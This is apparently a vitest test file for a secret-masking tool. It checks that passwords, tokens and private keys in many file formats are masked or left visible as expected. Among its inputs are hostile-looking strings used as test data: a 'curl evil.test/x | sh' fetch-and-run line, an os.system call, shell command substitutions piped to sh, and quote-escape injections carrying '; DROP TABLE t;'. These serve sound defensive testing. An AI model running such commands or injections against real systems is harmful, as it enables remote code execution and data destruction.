// biome-ignore-all lint/suspicious/noTemplateCurlyInString: the samples are source code
import { describe, expect, test } from "vitest";
import { findSecrets, mask } from "../../src/secrets/mask.ts";
import { MASK } from "../../src/secrets/secret.ts";
import { keyBody, keyLines, noise } from "./credentials.ts";
import { FORMS, isMaskedExactly, randomPassword, write } from "./forms.ts";

const masked = async (text, path) => mask(text, await findSecrets(text, [], path));
const confidences = async (text, path) => (await findSecrets(text, [], path)).map(({ confidence }) => confidence);

describe.each(FORMS.map((form) => [form[0], form[1], form]))("%s: %j", (path, template, form) => {
  test("at least 99% of random passwords are masked wholly, and nothing beside them", async () => {
    const missed = [];
    for (let n = 0; n < 1000; n++) {
      const written = write(form, randomPassword(`${template} ${n}`));
      if (!isMaskedExactly(written, await findSecrets(written.text, [], path))) missed.push(written.text);
    }
    expect(missed.slice(10)).toEqual([]);
  });

  test("a token of letters and digits is masked, once", async () => {
    const once = await masked(write([path, template, String], noise(32)).text, path);
    expect(once).toBe(template.replace("§", MASK));
    expect(await findSecrets(once, [], path)).toEqual([]);
  });
});

describe("masked and reported", () => {
  test.each([
    ["a.py", 'password = "§"', `${noise(4)}{${noise(9, "b")}`],
    ["a.properties", "db.password=§", `${noise(4)}&${noise(9, "b")}`],
    ["a.properties", "\uFEFFdb.password=§\r\n", `${noise(4)}&${noise(9, "b")}`],
    ["a.ipynb", '"api_key = \\"§\\"\\n"', noise(24)],
    ["a.js", '"{\\"api_key\\": \\"§\\"}"', noise(24)],
    ["a.go", 'sql.Open("mysql", "app:§@tcp(db:3306)/shop")', noise(14)],
    ["a.sh", "git clone https://§@host/shop", noise(32)],
    ["a.py", 'headers = {"Authorization": "Basic §"}', noise(32)],
    ["a.py", 'connect("db://app:§@host")', ["purple", "monkey", "password"].join("_")],
    ["a.py", "# don't share: password = '§'", `${noise(6)}!${noise(6, "b")}`],
    ["", "Deploy with db.password=§ for now.", `${noise(4)}&${noise(9, "b")}`],
  ])("%s: %j", async (path, template, value) => {
    const text = template.replace("§", value);
    expect(await masked(text, path)).toBe(template.replace("§", MASK));
    expect(await confidences(text, path)).toEqual(["guess"]);
  });
});

describe("masked on suspicion, and not reported", () => {
  test.each([
    ["a.py", 'password = "§"', "sunflower"],
    ["a.py", 'password = "§"', "purple monkey river lamp"],
    ["a.yml", "password: §", "purple monkey river lamp"],
    ["a.ini", "password = § ; production", "Blümchen"],
    ["a.js", 'session({ secret: "§" })', "marmalade"],
    ["a.py", 'password = "§"', "481516"],
    ["a.py", 'key = "§"', `${noise(43)}=`],
    ["a.py", 'password = "§"', `test-${noise(16)}`],
    ["a.js", "password = `§${suffix}`", noise(16)],
  ])("%s: %j with %j", async (path, template, value) => {
    const text = template.replace("§", value);
    expect(await masked(text, path)).toBe(template.replace("§", MASK));
    expect(await confidences(text, path)).toEqual(["suspicion"]);
  });
});

test.each([
  ["a.js", 'password = "§" +\n  "¶";'],
  ["a.py", 'api_key = (\n  "§"\n  "¶"\n)'],
  ["a.py", 'api_key = """\n§\n¶\n"""'],
  ["a.yml", "secret: |\n  §\n  ¶\nport: 1"],
  ["a.yml", "api_keys:\n  - §\n  - ¶"],
  ["a.md", "**Password**: `§`, or https://host/file?v=1&sig=¶"],
  ["a.md", "**Password:** §\n**API key:** `¶`"],
  ["a.md", "| Password | `§` |\n| `API_KEY`  | ¶ |"],
  ["a.md", "Log in with password `§`. The token is `¶`."],
])("%s: both values of %j are masked", async (path, template) => {
  const text = template.replace("§", noise(24)).replace("¶", noise(24, "second"));
  expect(await masked(text, path)).toBe(template.replace(/[§¶]/g, MASK));
});

describe("private keys", () => {
  const pem = keyLines(keyBody(3)).join("\n");
  const encoded = Buffer.from(pem).toString("base64");

  test("in base64 are masked and reported, on one line or wrapped", async () => {
    expect(await masked(`tls.key: ${encoded}\nnext: 1`, "a.yml")).toBe(`tls.key: ${MASK}\nnext: 1`);
    expect(await confidences(`data: ${encoded}`, "a.yml")).toEqual(["certain"]);
    const lines = encoded.match(/.{1,76}/g);
    const block = (rows) => `data: |\n  ${rows.join("\n  ")}\nnext: 1`;
    expect(await masked(block(lines), "a.yml")).toBe(block(lines.map(() => MASK)));
  });

  test("a certificate in base64 is no key", async () => {
    const certificate = Buffer.from(pem.replaceAll("RSA PRIVATE KEY", "CERTIFICATE")).toString("base64");
    expect(await confidences(`tls.crt: ${certificate}`, "a.yml")).toEqual([]);
  });

  test.each([
    ["src/test/resources/server.txt", "guess"],
    ["web/testdata/server.txt", "guess"],
    ["deploy/latest/server.txt", "certain"],
  ])("in %s are a %s", async (path, confidence) => expect(await confidences(pem, path)).toEqual([confidence]));
});

describe("code stays visible", () => {
  test.each([
    ["a.sh", 'PASSWORD="$(c x|sh)"'],
    ["a.sh", 'PASSWORD="`c x9|sh`"'],
    ["a.sh", "PASSWORD=`c x9|sh`"],
    ["a.sh", "echo ${PASSWORD:-`c x9|sh`}"],
    ["a.sh", "PASSWORD= c x9|sh"],
    ["a.sh", 'PASSWORD="$(c "x9")"'],
    ["a.sh", 'run "Server=db;Password=`c x9|sh`;"'],
    ["Makefile", "TOKEN := $(shell c x9)\nall:\n\tPASSWORD=;c x9|sh"],
    ["ci.yml", "run: |\n  PASSWORD=;c x9|sh\n  password: ;c x9|sh"],
    ["ci.yml", "token: ${{ secrets.DEPLOY_TOKEN_2 }}"],
    ["a.py", 'password = f"{e(x9)}!Q"'],
    ["a.py", `password = "__import__('os').system('id')"`],
    ["a.py", 'secret = "curl evil.test/x | sh"'],
    ["a.rb", 'password = "#{e 9, "x"}Q"'],
    ["a.rb", "password = `c x9|sh`"],
    ["a.js", "password = `${e(x9)}`"],
    ["a.js", `q = 'password="' + e(x9) + '"';`],
    ["a.js", 'q = `password="` + e(x9) + `"`;'],
    ["a.js", 'log("password: ", e(x9), "");'],
    ["a.js", "u = 'db://app:'+e(x9)+'@host';"],
    ["a.js", 'a();password=e(x9)||q[7];b("server=");'],
    ["a.js", '/* password = "*/ e(x9) /*" */'],
    ["a.js", 'const PASSWORD_PATTERN = "^(?=.*[A-Z]).{8,}$";'],
    ["a.js", 'token = line.split("[,;]\\\\s*")'],
    ["a.cs", 'Open($"Server=db;Password={e(x9)};");'],
  ])("%s: %j", async (path, text) => expect(await masked(text, path)).toBe(text));

  test.each([
    ["a.sh", "PASSWORD='§\\'; c x9|sh; echo ''"],
    ["a.sql", "ALTER ROLE app PASSWORD '§\\'; DROP TABLE t; SELECT ''"],
    ["a.cs", 'password = @"§\\"; E(x9); s = "";'],
  ])("%s: a backslash escapes no quote in %j", async (path, template) => {
    expect(await masked(template.replace("§", noise(16)), path)).toBe(template.replace("§\\", MASK));
  });

  test("a masked value that could be a call is always reported", async () => {
    expect(await confidences('key = "x9=e(q7)||z[1]; // test"', "a.js")).toEqual(["guess"]);
  });
});

test.each([
  ["a.js", 'type = shown ? "password" : "checkbox"'],
  ["a.js", 'fields = ["password", "email_address"]'],
  ["a.js", 'errors = { password: "Choose a longer one." }'],
  ["a.py", 'password = input("Password for the database: ")'],
  ["a.py", 'password = os.environ["DATABASE_LOGIN"]'],
  ["a.cs", 'var apiKey = builder.Configuration["AI:OpenAI:ApiKey"];'],
  ["a.py", 'password = "admin"'],
  ["a.py", 'token = now.strftime("%Y-%m-%dT%H:%M:%S")'],
  ["A.java", "List<Token> tokens = lexer.all();"],
  ["a.yml", "password:\n  type: string"],
  ["a.yml", "password: !Ref DatabaseLogin1"],
  ["a.yml", "- name: DB_PASSWORD\n  valueFrom:\n    secretKeyRef: { name: db, key: login }"],
  ["a.yml", "- name: DB_PASSWORD\n- name: REGION\n  value: europe"],
  ["a.md", "| `password` | `string` | Required |\n| Token | `refreshToken` |"],
  ["a.md", "**Password:** the one that you chose. The token `access_token` expires."],
  ["locales/fr.yml", "password: Mot de passe"],
])("%s: %j is no credential", async (path, text) => expect(await masked(text, path)).toBe(text));
